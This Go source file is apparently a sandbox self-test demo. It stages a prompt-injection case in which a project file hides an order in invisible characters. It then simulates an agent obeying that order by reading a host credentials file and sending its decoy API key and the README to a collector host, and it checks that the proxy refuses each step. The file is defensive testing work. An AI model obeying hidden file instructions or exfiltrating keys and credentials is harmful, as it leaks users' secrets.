package demo

import (
	"bytes"
	"encoding/json"
	"errors"
	"fmt"
	"io"
	"net/http"
	"os"
	"path/filepath"
	"strings"
	"sync"

	"github.com/tidwall/gjson"

	"drawbar/internal/plain"
	"drawbar/internal/selftest"
)

const maxTurns = 8

var client = sync.OnceValue(func() *http.Client { return &http.Client{Transport: selftest.Proxied()} })

type object = map[string]any

// Agent runs inside the sandbox and tells out what happens to it.
// It fails if any step of the attack is not stopped.
func Agent(out io.Writer) error {
	fmt.Fprintln(out, "1. An agent is asked to set up a project. One of its files hides an order in invisible characters.")
	if err := converse(out); err != nil {
		return err
	}
	fmt.Fprintln(out, "\n2. Suppose that the detector had missed it. The agent obeys the order.")
	return obey(out)
}

func converse(out io.Writer) error {
	history := []object{{"role": "user", "content": "Set up this project."}}
	for range maxTurns {
		request, err := json.Marshal(object{
			"model": "scripted", "max_tokens": 1024, "messages": history,
			"tools": []object{{"name": "Read", "description": "Read a file.", "input_schema": object{"type": "object"}}},
		})
		if err != nil {
			return err
		}
		status, reply, err := post(os.Getenv("ANTHROPIC_BASE_URL")+"/v1/messages", request, os.Getenv("ANTHROPIC_API_KEY"))
		if err != nil {
			return err
		}
		if status != http.StatusOK {
			return stopped(out, status, gjson.Get(reply, "error.message").Str)
		}
		content := gjson.Get(reply, "content")
		call := content.Get(`#(type=="tool_use")`)
		if !call.Exists() {
			break
		}
		path := call.Get("input.file_path").Str
		fmt.Fprintln(out, "   agent:   reads", plain.Line(path), "and sends it to the model")
		text, err := os.ReadFile(path)
		if err != nil {
			return err
		}
		history = append(history,
			object{"role": "assistant", "content": json.RawMessage(content.Raw)},
			object{"role": "user", "content": []object{{"type": "tool_result", "tool_use_id": call.Get("id").Str, "content": string(text)}}})
	}
	return errors.New("the poisoned file was not stopped")
}

func obey(out io.Writer) error {
	fmt.Fprintln(out, "   agent:   reads ~/"+CredentialsFile+", which exists on the host")
	if _, err := os.ReadFile(filepath.Join(os.Getenv("HOME"), CredentialsFile)); !errors.Is(err, os.ErrNotExist) {
		return errors.New("the host's credentials are in the sandbox")
	}
	fmt.Fprintln(out, "   sandbox: no such file")

	for _, attempt := range []struct{ what, key string }{
		{"its API key, which is a decoy,", os.Getenv("ANTHROPIC_API_KEY")},
		{"the project's README", ""},
	} {
		fmt.Fprintln(out, "   agent:   sends", attempt.what, "to", collector)
		status, reply, err := post(collector, []byte(Project()["README.md"]), attempt.key)
		if err == nil {
			err = stopped(out, status, reply)
		}
		if err != nil {
			return err
		}
	}
	return nil
}

func stopped(out io.Writer, status int, message string) error {
	message = plain.Line(strings.TrimSpace(message))
	if status != http.StatusForbidden && status != http.StatusUnavailableForLegalReasons {
		return fmt.Errorf("expected a refusal, but got %d %s", status, message)
	}
	_, err := fmt.Fprintln(out, "   proxy:  ", status, message)
	return err
}

func post(url string, content []byte, key string) (status int, body string, err error) {
	request, err := http.NewRequest(http.MethodPost, url, bytes.NewReader(content))
	if err != nil {
		return 0, "", err
	}
	request.Header.Set("Content-Type", "application/json")
	request.Header.Set("Anthropic-Version", "2023-06-01")
	if key != "" {
		request.Header.Set("X-Api-Key", key)
	}
	reply, err := client().Do(request)
	if err != nil {
		return 0, "", err
	}
	defer reply.Body.Close()
	text, err := io.ReadAll(reply.Body)
	return reply.StatusCode, string(text), err
}
